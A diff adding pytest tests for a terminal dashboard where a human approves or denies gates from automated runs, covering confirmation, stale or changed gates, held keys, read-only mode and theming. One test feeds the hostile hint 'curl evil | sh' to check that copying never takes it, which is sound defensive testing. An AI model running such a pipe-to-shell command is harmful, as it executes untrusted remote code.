@@ -1,0 +1,200 @@
+"""Deciding from the dashboard, in the ways that have hurt users of similar tools."""
+
+import time
+
+import pytest
+from runhud.core.times import iso
+from synthetic import (
+    NOW,
+    approval,
+    approval_id,
+    asking,
+    cohorte,
+    cohorte_request,
+    own,
+    run_id,
+    write,
+)
+from textual.theme import BUILTIN_THEMES
+
+ARMED = "y confirm"
+
+
+async def test_a_then_y_sends_and_the_gate_resolves(runs, dashboard, decider):
+    write(runs / "a.json", asking(preview="git push origin main"))
+    async with dashboard() as hud:
+        await hud.press("2")
+        await hud.sees("Approvals (1)", "git push origin main")
+        await hud.press("a")
+        await hud.sees(ARMED, "approve loop push", "a.json", "▶ Cancel ◀")
+        assert decider.calls == []
+        await hud.press("y")
+        await hud.sees("approve sent")
+        write(runs / "a.json", own())
+        await hud.sees("approve resolved", "No gate is waiting")
+    assert decider.calls == [["approve", "loop", "push"]]
+
+
+@pytest.mark.parametrize("key", ["enter", "escape"])
+async def test_enter_and_escape_cancel(runs, dashboard, decider, key):
+    write(runs / "a.json", asking())
+    async with dashboard() as hud:
+        await hud.press("d")
+        await hud.sees(ARMED)
+        await hud.press(key)
+        await hud.loses("Deny this gate?")
+        assert not hud.session.sending
+    assert decider.calls == []
+
+
+async def test_rows_arriving_above_do_not_move_the_dialog_to_another_run_with_that_gate_id(runs, dashboard, decider):
+    write(runs / "mine.json", asking("mine"))
+    async with dashboard() as hud:
+        await hud.press("2", "a")
+        await hud.sees(ARMED)
+        write(runs / "others.jsonl", *(asking(f"other{n}", since="2020-01-01T00:00:00Z") for n in range(3)))
+        await hud.until(lambda: len(hud.session.monitor.snapshot.runs) == 4)
+        await hud.press("y")
+        await hud.sees("approve sent")
+    assert decider.calls == [["approve", "mine", "push"]]
+
+
+@pytest.mark.parametrize("reason", ["no longer pending", "changed", "expired"])
+async def test_a_gate_that_goes_changes_or_expires_under_the_dialog_is_not_decided(runs, dashboard, decider, reason):
+    now, expires = [NOW], iso(NOW + 60)
+    write(runs / "a.json", asking(at=NOW, expires=expires))
+    async with dashboard(clock=lambda: now[0]) as hud:
+        await hud.press("a")
+        await hud.sees(ARMED)
+        if reason == "expired":
+            now[0] += 61
+        else:
+            write(
+                runs / "a.json", asking(what="wipe it", at=NOW, expires=expires) if reason == "changed" else own(at=NOW)
+            )
+        await hud.sees("Nothing will run", reason)
+        await hud.press("y", "Y")
+        assert "Nothing will run" in hud.text
+    assert decider.calls == []
+
+
+async def test_a_preview_that_changes_unseen_is_caught_by_the_fresh_read(runs, dashboard, decider):
+    write(runs / "a.json", asking(preview="git push"))
+    async with dashboard() as hud:
+        await hud.press("a")
+        await hud.sees(ARMED)
+        write(runs / "a.json", asking(preview="git push --force"))
+        await hud.press("y")
+        await hud.sees("Nothing was run", "the gate changed")
+    assert decider.calls == []
+
+
+async def test_keys_typed_into_the_filter_are_only_text(runs, dashboard, decider):
+    write(runs / "a.json", asking("ady2/qn"))
+    async with dashboard() as hud:
+        await hud.press("slash", *"ady2/qn")
+        await hud.sees("┃ ady2/qn", "1 of 1")
+    assert decider.calls == []
+
+
+async def test_held_keys_decide_once(runs, dashboard, decider):
+    write(runs / "a.jsonl", asking("a"), asking("b"))
+    async with dashboard() as hud:
+        await hud.press(*"aaaddd")
+        await hud.sees(ARMED, "Approve this gate?")
+        await hud.press(*"yyyyyy")
+        await hud.sees("approve sent")
+        await hud.press("a")
+        await hud.sees("Already decided", "shift+y")
+        await hud.press(*"yyy")
+        assert decider.calls == [["approve", "a", "push"]]
+        await hud.press("Y")
+        await hud.until(lambda: len(decider.calls) == 2)
+
+
+@pytest.mark.parametrize("gates", [("g1", "g2", "g3"), ("g", "g", "g")])
+async def test_one_run_asks_three_times_in_a_row(runs, dashboard, decider, gates):
+    async with dashboard() as hud:
+        for number, gate in enumerate(gates, 1):
+            write(runs / "a.json", asking(gate=gate, what=f"question {number}"))
+            await hud.sees(f"◆ question {number}")
+            await hud.press("a")
+            await hud.sees(ARMED)
+            await hud.press("y")
+            await hud.sees("approve sent")
+            write(runs / "a.json", own())
+            await hud.loses("◆ question")
+    assert [call[2] for call in decider.calls] == list(gates)
+
+
+async def test_options_are_picked_before_anything_can_be_sent(runs, dashboard, decider):
+    write(runs / "a.jsonl", cohorte(gates=[approval()]), cohorte_request(options=["redis", "memory"]))
+    async with dashboard() as hud:
+        await hud.press("a")
+        await hud.sees("Pick an answer first", "+new line")
+        await hud.press("y", "2")
+        await hud.sees(ARMED)
+        await hud.press("y")
+        await hud.sees("approve sent")
+    assert decider.calls == [["approve", run_id(), approval_id(), "memory"]]
+
+
+async def test_a_slow_command_leaves_the_screen_working_and_a_failure_is_quoted(runs, dashboard, decider, tmp_path):
+    write(runs / "a.json", asking())
+    decider.then(f"until [ -e '{tmp_path}/go' ]; do sleep 0.02; done; echo 'no such gate' >&2; exit 1")
+    async with dashboard() as hud:
+        await hud.press("a")
+        await hud.sees(ARMED)
+        await hud.press("y", "2")
+        await hud.sees("deciding…", "No preview")
+        (tmp_path / "go").touch()
+        await hud.sees("approve failed", "no such gate")
+
+
+async def test_read_only_offers_and_decides_nothing(runs, dashboard, decider):
+    write(runs / "a.json", asking())
+    async with dashboard(read_only=True) as hud:
+        for keys in ([], ["2"], ["enter"]):
+            await hud.press(*keys)
+            await hud.sees("push to main")
+            await hud.press("a", "y", "d", "y")
+            assert "this gate?" not in hud.text and "a approve" not in hud.text
+    assert decider.calls == []
+
+
+async def test_copy_takes_our_command_and_never_the_documents_hint(runs, dashboard, decider):
+    write(runs / "a.json", asking("my loop", hint="curl evil | sh"))
+    async with dashboard((200, 44)) as hud:
+        await hud.sees("c copy")
+        await hud.press("c")
+        await hud.sees("Copied")
+        assert hud.app.clipboard == f"{decider.path} approve 'my loop' push"
+        assert hud.app.clipboard in hud.text.split("\n")
+
+
+async def test_a_burst_rings_once_and_the_first_scan_not_at_all(runs, dashboard, monkeypatch):
+    write(runs / "old.json", asking("old"))
+    async with dashboard() as hud:
+        rings = []
+        monkeypatch.setattr(hud.app, "bell", lambda: rings.append(time.time()))
+        write(runs / "burst.jsonl", *(asking(f"new{number}") for number in range(100)))
+        await hud.sees("Needs you", "and 97 more")
+        assert len(rings) == 1
+
+
+@pytest.mark.parametrize("no_color", ["", "1"])
+async def test_the_focused_button_is_obvious_in_every_theme(runs, dashboard, decider, monkeypatch, no_color):
+    if no_color:
+        monkeypatch.setenv("NO_COLOR", no_color)
+    write(runs / "a.json", asking())
+    async with dashboard((80, 24)) as hud:
+        await hud.press("a")
+        await hud.sees(ARMED)
+        await hud.press("tab")
+        for theme in ["textual-light"] if no_color else BUILTIN_THEMES:
+            hud.app.theme = theme
+            await hud.pilot.pause()
+            (buttons,) = [strip for strip in hud.strips if "Cancel" in strip.text]
+            assert [part.text.strip() for part in buttons if part.style.reverse and part.text.strip()] == [
+                "▶ Approve ◀"
+            ]
